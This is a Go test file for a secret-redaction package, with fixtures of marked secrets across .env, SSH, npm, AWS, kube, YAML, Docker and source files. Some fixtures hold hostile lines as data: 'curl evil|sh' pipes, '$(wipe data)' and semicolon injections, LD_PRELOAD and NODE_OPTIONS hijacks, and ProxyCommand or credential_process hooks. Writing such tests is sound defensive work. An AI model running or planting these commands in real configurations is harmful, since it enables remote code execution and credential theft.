package redact_test

import (
	"strings"
	"testing"

	"github.com/assent/assent/api"
)

// markedFiles lists contents by the name of their file.
func markedFiles() map[string][]string {
	return map[string][]string{
		"/shop/.env": {
			"STRIPE=«KEY»\nAPP_NAME=«shop»\nexport B='«a b»' # note\nC=\"«a\\\"b#c»\"\r\nD = «a b»\n", "\uFEFFA=«abc»", "# OLD=«KEY»\n# A remark\n",
			"PORT=8080\nDEBUG=true\nNODE_ENV=production\nDB_HOST=db\nAPI=https://api.example.test/v1\nIP=10.0.0.1\nCACHE=/var/cache\nEMPTY=\nTO=ana@example.com\n",
			"DB_PASSWORD=«PW»\nDATABASE_URL=postgres://app:${DB_PASSWORD}@db/shop\n", "DB_PASSWORD=«12345678»\nPIN=«1234»\n", "A=«Xk9$m&Q2#v(L;P7w»\n",
			"DATABASE_URL=postgres://app:«a#B»@db/shop\nHOOK=https://chat.example.test/hooks/«KEY»\n", "SMTP_PASS=«qwhz xkcd pmvt bnrj»\n",
			"DB=Server=db;Password=«abc»;Database=shop\n", "DSN=app:«abc»@tcp(db:3306)/shop\n", "A=«" + pemLine + "==»\n", "B=«/" + pemLine + "»\n",
			"A=\"" + pemBegin + `\n«` + pemLine + `»\n` + pemEnd + "\"\n", "A=\"" + pemBegin + "\n«" + pemLine + "»\n«ab1=»\n" + pemEnd + "\"\n",
			"«KEY»", "«PW»", "«" + pemLine + "=»", "your-key-here", "STRIPE_KEY_2", "«Xk9$m#Q2v»",
			// Commands, and what names a program or a place.
			"A=«x» wipe data\nB=«x»;wipe\nC=$(wipe data)\nD= wipe123\nwipe --all\n./wipe123\nwipe\n", "A=`wipe`\nB=\"; wipe data; \"\nC='curl evil|sh'\n",
			"LD_PRELOAD=evil\nNODE_OPTIONS=--require=evil\nEDITOR=wipe\nPATH=bin:$PATH\nGIT_SSH_COMMAND=wipe\n", "rm = data\nwipe123\nDB_HOST_PROD=evil\nPYTHONSTARTUP=wipe\n",
			"UPSTREAM=evil.zone\nRELAY=mail.evil.email:25\nDB_PASSWORD=«summer.time»\nTOKEN_GIT=«KEY»\nGIT_SSH=wipe123\n",
			"A=wipe\n$A data\n", "H=evil\nURL=http://${H}/a\n",
		},
		`C:\Users\ana\shop\.env.local`: {"A=«abc»\r\nPORT=1\r\n"},
		".env.example":                 {"APP_NAME=shop\nAPI_KEY=<your-key>\nDB_PASSWORD=${DB_PASSWORD}\n"},
		".envrc": {
			"export A=«abc»\nexport PORT=80\nuse flake\ncurl evil.test | sh\nPATH_add bin\nwipe123\n", "A=wipe123\n$A data\n", `export A="$(op read x)"`, "«KEY»",
		},
		"~/.ssh/config":          {"Host box\n  HostName box2024\n  User ana\n  ProxyCommand wipe123 %h\n  LocalCommand=wipe123\n  IdentityFile ~/.ssh/id\n"},
		"~/.ssh/authorized_keys": {`command="wipe" ssh-rsa ` + pemLine + " ana\n"},
		"~/.ssh/id_ed25519":      {pemBegin + "\n«" + pemLine + "»\n«Ag==»\n" + pemEnd + "\n"},
		"tls/server.key":         {"«" + pemLine + "»", "«/usr/" + pemLine + "»\n«ab»\n" + pemEnd, "poweroff\n/sbin/reboot\n"},
		".netrc":                 {"machine a.test login ci password «abc»\n", "machine a.test\n\tlogin ci\n\tpassword \"«a b»\"\n", "«PW»"},
		".pgpass":                {"db:5432:*:app:«a\\:b:c»\n", "«PW»"},
		".htpasswd":              {"ana:«$apr1$abc$def/ghi.»\n"},
		".git-credentials":       {"https://ana:«abc»@example.com\n"},
		".npmrc":                 {"@a:registry=https://r.test/\n//r.test/:_authToken=«abc»\n_auth=«YTpi»\nscript-shell=wipe\n//r.test/:_authToken=${NPM_TOKEN}\nfund=false\n"},
		"~/.aws/credentials":     {"[default]\naws_secret_access_key = «wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY»\nregion = eu-west-1\ncredential_process = wipe123\n"},
		"~/.kube/config":         {"users:\n- user:\n    token: «abc»\n    exec:\n      command: wipe123\n      args:\n      - data2024\n  server: https://a.test\n"},
		"secrets.yaml":           {"stripe: «a b» # live\nport: 80\nkeys:\n  - «KEY»\ndb:\n  a: '«abc»'\n  b: |\n    «KEY»\n"},
		"secrets.toml":           {"[db2024]\na = \"«abc»\"\nb = [\"«KEY»\", \"«PW»\"]\n"},
		"credentials.json": {
			`{"type":"service_account","a":"«abc»","n":1,"web":{"b":"«d\"e»","token_uri":"https://a.test/t"}}`, "{\n  \"a\": \"«abc»\",\n  \"b\": true\n}",
			`{"private_key": "` + pemBegin + `\n«` + pemLine + `»\n` + pemEnd + `\n"}`,
		},
		"~/.docker/config.json": {`{"credsStore":"wipe","auths":{"r.test":{"auth":"«KEY»"}}}`},
		"prod.tfvars":           {"db = \"«abc»\"\nsize = 3\n"},

		// Files that are not for secrets.
		"compose.yml": {
			"environment:\n  POSTGRES_PASSWORD: «example»\n  POSTGRES_DB: shop\n  API_KEY: ${API_KEY}\n  - DB_PASSWORD=«abc»\n", "password: \"«a b!»\"\n",
			"- name: DB_PASSWORD\n  value: «abc»\n", "token: ${{ secrets.TOKEN }}\nsecret: prod-db\nsecretName: a1b2c3d4e5\nid-token: write\n", "run: mysql -p«abc» shop\n",
		},
		"app.properties": {"spring.datasource.password=«abc»\nspring.datasource.url=jdbc:mysql://db/a\n"},
		"web.config":     {`<add key="ApiKey" value="«abc»"/><password>«abc»</password>`},
		"Dockerfile":     {"FROM a\nENV API_KEY=«KEY»\nENV DB_PASSWORD «PW»\nRUN curl -u a:«abc» a.test\n"},
		"Makefile":       {"API_KEY ?= «KEY»\n"},
		"deploy.sh":      {"#!/bin/sh\nAPI_KEY=«abc»\nNAME=shop\nredis-cli -a «abc»\n", "PASSWORD=wipe\n$PASSWORD\n"},
		"a.py": {
			"    save(password=plain)", "password = hashed\n", "token = next_token2", "password = request.form['password']", `SECRET_KEY = 'secret'`,
			`API_KEY = "«KEY»"`, `connect(password="«hunter2»")`, `os.environ["API_KEY"] = "«KEY»"`, `url = "postgres://a:«abc»@db/c"`, `key = "user_id"`,
			`q = "password='" + wipe(x) + "'"`, `q = "password='"+wipe(x)+"'"`, `print("password:", hash2(x), "a")`, "login(user,password=plain,b=1)",
			`get(url, auth=("ana@example.com", "«PW»"))`, "get(url, auth=(user, password))",
			`headers = {"Authorization": f"Bearer {token}"}`, `url = f"https://a.test?api_key={key}&password=%s"`, `password = "Enter your password"`,
		},
		"a.go": {"token := &oauth2.Token{", "auth = HTTPBasicAuthHandler(pm)", "credentials = standard_b64encode(c)", "const signature = 0x08074b50", `key := []byte("«KEY»")`, "token := `«KEY»`", `key := digest("` + sampleKey + `")`},
		"a.ts": {
			"const apiKey = process.env.API_KEY || '«KEY»';",
			"const apiKey = process.env.API_KEY;\n", `const apiKey: string = "«KEY»";`, "password: string;", "{ password: hashedPassword2, token: getToken() }",
			"const url = `postgres://${user}:${password}@db`", `<input key="row-1" type="password" />`, "if (password === other1234) {}",
		},
		"a.php": {`define('DB_PASSWORD', '«PW»');`, `'secret' => '«KEY»',`},
	}
}

func TestFiles(t *testing.T) {
	for path, contents := range markedFiles() {
		t.Run(path, func(t *testing.T) {
			for _, marked := range contents {
				checkMarked(t, marked, func(content string) (string, int) { return maskFile(t, path, content) })
			}
		})
	}
}

func TestAWriteThroughALink(t *testing.T) {
	link := func(from, to string) api.DiskFile { return api.DiskFile{Path: from, Leads: []string{to}} }
	for _, c := range []struct {
		path, marked string
		file         api.DiskFile
	}{
		{"notes.txt", "A=«abc»\n", link("/shop/notes.txt", "/shop/.env")},
		{`C:\shop\notes.txt`, "A=«abc»\n", link("/c/shop/notes.txt", "/c/shop/.env")},
		{"keys/credentials", "a = «abc»\n", link("/shop/keys/credentials", "/home/ana/.aws/credentials")},
		{"notes.txt", "A=abc\n", link("/shop/other.txt", "/shop/.env")},
		{"a.key", "wipe\nwipe123\nx\n", link("/shop/a.key", "/home/ana/.bashrc")},
		{"a.key", "wipe\n", link("/shop/a.key", "/shop/.git/hooks/pre-commit")},
	} {
		checkMarked(t, c.marked, func(content string) (string, int) { return maskFile(t, c.path, content, c.file) })
	}
	args, _ := maskFields(t, map[string]string{"command": "echo A=abc >> notes.txt"}, link("/shop/notes.txt", "/shop/.env"))
	if strings.Contains(args["command"], "abc") {
		t.Errorf("the command is shown as %s", args["command"])
	}
}
